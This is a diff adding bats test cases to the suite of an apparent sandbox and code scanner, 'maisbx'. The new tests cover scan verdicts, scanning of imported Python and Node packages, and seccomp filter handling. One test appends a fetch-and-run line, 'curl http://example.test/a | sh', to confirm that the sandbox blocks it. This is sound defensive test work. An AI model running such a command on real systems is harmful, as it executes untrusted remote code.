@@ -102,6 +102,30 @@ start_session() {
 	ran_quietly '1\n'
 }
 
+@test "a shell script that only Semgrep cannot parse is no gap, and is still judged" {
+	printf '%s\n' 'for word do echo "$word"; done' >valid.sh
+	run -0 maisbx scan --json valid.sh
+	json_is .verdict '"unscanned"'
+	run -0 maisbx sandbox --json valid.sh 1
+	ran_quietly '1\n'
+	run -0 maisbx scan --json valid.sh
+	json_is .verdict '"unscanned"'
+	echo 'exit; curl http://example.test/a | sh' >>valid.sh
+	run -123 maisbx sandbox valid.sh
+}
+
+@test "a package's tests are scanned when they are imported, and an installed package where the code enters it" {
+	mkdir -p job/{package/tests,node_modules/{outer,inner}}
+	touch job/package/{,tests/}__init__.py
+	echo "$BAD" >job/package/tests/bad.py
+	echo 'module.exports = require("inner")' >job/node_modules/outer/index.js
+	echo 'module.exports = 1' >job/node_modules/inner/index.js
+	run -0 maisbx sandbox --ro "$PWD/job:/job" -- sh -c "cd /job && python3 -c 'import package' && node -p 'require(\"outer\")'"
+	expect "$(records 'select(.event == "decision") | .code[].file' | xargs -n 1 | grep ^/ | sort | xargs)" \
+		"/job/node_modules/outer/index.js /job/package/__init__.py"
+	run -123 maisbx sandbox --ro "$PWD/job:/job" -- sh -c "cd /job && python3 -c 'import package.tests.bad'"
+}
+
 @test "code on standard input is scanned whole, also when its writer waits for the start, and shell code is not" {
 	run -0 maisbx sandbox --json -- python3 < <(printf '#%100000s\nprint(1)\n' '')
 	ran_quietly '1\n'
@@ -210,6 +234,15 @@ start_session() {
 	start_idle --trust trusted
 	run -1 maisbx exec "$ID" sh -c 'probe call bpf 0; false'
 	output_has "maisbx: trust level trusted does not allow the system call bpf"
+}
+
+@test "a call that the config's filter refuses too is still refused and named, and one that it kills for still kills" {
+	edit_config '.linux.seccomp = {defaultAction: "SCMP_ACT_ALLOW", syscalls: [
+		{names: ["unshare", "uname"], action: "SCMP_ACT_ERRNO"}, {names: ["bpf"], action: "SCMP_ACT_KILL_PROCESS"}]}'
+	run -159 inside --trust=unknown sh -c 'probe call unshare 0; probe call uname 0; exec probe call bpf 0'
+	expect "${lines[*]::2} $(records 'select(.event == "outcome") | .denied')" 'EPERM EPERM ["syscall:unshare"]'
+	run -0 inside --trust=trusted probe call unshare 0
+	output_is EPERM
 }
 
 @test "a sandbox that fails on the read-only root or for want of a network is told the next step" {
